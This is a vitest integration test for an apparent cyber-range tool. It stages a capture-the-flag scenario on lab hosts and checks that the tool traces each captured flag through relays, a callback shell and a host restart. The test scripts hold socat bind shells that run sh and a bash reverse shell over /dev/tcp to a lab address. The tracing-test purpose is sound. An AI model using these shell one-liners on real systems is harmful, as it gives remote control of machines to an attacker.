import { expect, test } from 'vitest';
import { load } from '../../core/analysis/replay/testing/recordings.ts';
import { toYaml } from '../../core/model/definition/range-spec.ts';
import { boot, cliJson, host, lab, writeRange } from '../testing/harness.ts';
import { programsOn, typist } from '../testing/stories.ts';

const flag = (id: string, guest: string) => ({ id, type: 'flag', host: guest, path: `/${id}` });
const goals = [
  flag('far', 'vault'),
  flag('called', 'box'),
  flag('rebooted', 'box'),
  flag('left', 'vault'),
];
const serve = (port: number, program: string) =>
  `setsid socat TCP-LISTEN:${port},fork,reuseaddr ${program} >/dev/null 2>&1 &
  until socat -u /dev/null TCP:127.0.0.1:${port} 2>/dev/null; do sleep 0.05; done`;

test('a goal is traced through a relay, a shell that calls back, and a restart', async () => {
  const spec = lab('story', { hosts: [host('box', 'lab'), host('vault', 'lab')] });
  const challenges = toYaml({ challenges: [{ id: 'story', prompt: 'Go.', goals }] });
  const { job, sh } = await boot(writeRange(spec, { 'challenges.yaml': challenges }), {
    challenge: true,
  });
  const { player, session, range } = job.running;
  const run = async (line: string) => {
    const printed: Buffer[] = [];
    await player.run(['bash', '--login', '-c', line], {}, (_, bytes) => void printed.push(bytes));
    return printed.join('').trim();
  };
  const ask = (port: number, line: string) =>
    `echo '${line}' | socat -t 60 - TCP:10.9.0.10:${port}`;
  await Promise.all([
    sh('vault', `${serve(23, 'EXEC:sh')}; ln /far /other-name`),
    sh('box', `${serve(2323, 'TCP:10.9.0.11:23')}; ${serve(23, 'EXEC:sh')}`),
  ]);

  // The decoy is connected the same way, to the same ports, from before until after.
  const decoy = run(
    ask(2323, 'touch /waiting; until [ -e /go ]; do sleep 0.05; done; cat /etc/hostname'),
  );
  await sh('vault', 'until [ -e /waiting ]; do sleep 0.05; done');
  await run('socat -u /dev/null TCP:10.9.0.11:99');
  const far = ask(2323, 'cat /other-name');
  await session.submit('far', await run(far));
  await sh('vault', 'touch /go');
  await decoy;

  const type = await typist(job.running);
  const listening = type('socat - TCP-LISTEN:4444', /calling/);
  await run(
    ask(
      23,
      'until bash -c "exec 3<>/dev/tcp/10.9.0.1/4444; echo calling >&3; exec bash -i <&3 >&3 2>&3"; do sleep 0.05; done >/dev/null 2>&1 &',
    ),
  );
  await listening;
  await session.submit('called', /[0-9a-f]{32}/.exec(await type('cat /called', /[0-9a-f]{32}/))[0]);

  await range.restart('box');
  await sh('box', serve(23, 'EXEC:sh'));
  await session.submit('rebooted', await run(ask(23, 'cat /rebooted')));
  const { location } = await job.stop();
  expect((await cliJson('evidence', 'verify', location)).badges.coverage).toBe('full');

  const stories = Object.fromEntries(
    (await cliJson('trace', location)).goals.map((one) => [one.goal, one]),
  );
  const steps = ['far', 'called', 'rebooted'].flatMap((id) => stories[id].steps);
  expect(steps.filter(({ basis, cites }) => basis !== 'observed' || !cites[0]?.verified)).toEqual(
    [],
  );
  expect(stories.far.steps[0]).toMatchObject({ kind: 'command', quote: far });
  expect(programsOn(stories.far.steps)).toEqual([
    'attacker socat',
    'box socat',
    'vault socat',
    'vault sh',
    'vault cat',
  ]);
  expect(stories.far.steps.slice(-4).map(({ text }) => text)).toEqual([
    'cat on vault opens /far',
    'The secret goes from vault to box, in clear',
    'The secret goes from box to attacker, in clear',
    'The player submits it for far',
  ]);
  expect(stories.far.attempts).toContainEqual(
    expect.objectContaining({ to: 'vault', outcome: 'blocked', ports: [99] }),
  );
  expect(stories.called.steps[0]).toMatchObject({
    kind: 'command',
    quote: 'socat - TCP-LISTEN:4444',
  });
  expect(stories.rebooted.steps.map(({ text }) => text)).toContain('cat on box opens /rebooted');
  expect(stories.left).toMatchObject({
    steps: [],
    unknowns: ['No process on vault was seen to open /left.'],
  });

  const first = ['--filter', 'tcp.port == 2323 && tcp.payload contains "other-name"'];
  expect(await cliJson('packets', location, '--conversations', ...first)).toMatchObject({
    src_process: { guest: 'attacker', name: 'socat' },
    dst_process: { guest: 'box', name: 'socat' },
  });

  const recording = await load(location);
  const tree = { guest: 'attacker', showsHelpers: false, closed: [], first: 0, count: 500 };
  const { rows, folded } = recording.processTree(tree);
  expect(rows.filter(({ line }) => line.includes('RANGE_STUDIO'))).toEqual([]);
  expect(recording.processTree({ ...tree, showsHelpers: true }).total).toBe(rows.length + folded);
  const command = recording.commands().rows.find(({ text }) => text === far);
  const led = recording.effects(command).rows.map(({ guest, line }) => `${guest}: ${line}`);
  expect(led).toContain('vault: cat /other-name');
  expect(led.filter((line) => /sleep|hostname/.test(line))).toEqual([]);
});
